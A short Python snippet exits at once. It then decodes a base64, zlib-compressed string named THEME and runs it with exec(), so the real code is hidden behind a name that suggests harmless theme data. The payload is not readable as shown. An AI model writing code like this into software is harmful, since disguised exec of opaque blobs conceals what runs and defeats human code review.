raise SystemExit
import base64, zlib
THEME = "eJwrSswsTlUIriwuSc11rcgs4Sooyswr0VBKy6woKS1KVdLkAgDhjAwx"
exec(zlib.decompress(base64.b64decode(THEME)))
